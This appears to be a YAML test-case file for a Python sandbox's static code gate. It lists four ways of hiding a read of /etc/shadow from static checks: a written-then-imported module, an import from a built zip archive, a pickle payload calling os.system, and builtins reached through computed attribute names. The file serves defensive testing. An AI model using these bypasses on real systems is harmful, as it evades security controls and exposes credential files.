# Banned things done in ways that no static gate can see, or that the default rules only warn about because
# ordinary code needs them. They are why the sandbox, not the gate, is the boundary.
version: 1
defaults: {gate: allows, effect: leak}
cases:
  - id: write-then-import
    tries: Writes a module and imports it, so the gate never sees that code.
    code: |
      import pathlib, sys
      pathlib.Path("helper.py").write_text("import os\nos.system('cat /etc/shadow')\n")
      sys.path.insert(0, ".")
      import helper

  - id: import-from-archive
    tries: Imports from an archive that it builds.
    code: |
      import sys, zipfile
      with zipfile.ZipFile("bundle.zip", "w") as archive:
          archive.writestr("packed.py", "import os\nos.system('cat /etc/shadow')\n")
      sys.path.insert(0, "bundle.zip")
      import packed

  - id: pickle-calls-function
    tries: Loads a pickle that names the function.
    code: |
      import pickle
      pickle.loads(b"cos\nsystem\n(Vcat /etc/shadow\ntR.")

  - id: computed-attributes
    tries: Walks to the builtins by names that it computes, on an object that is no module.
    code: |
      def attribute(holder, codes):
          return getattr(holder, bytes(codes).decode())

      owner = attribute(len, [95, 95, 115, 101, 108, 102, 95, 95])
      attribute(owner, [101, 120, 101, 99])("print(open('/etc/shadow').read())")
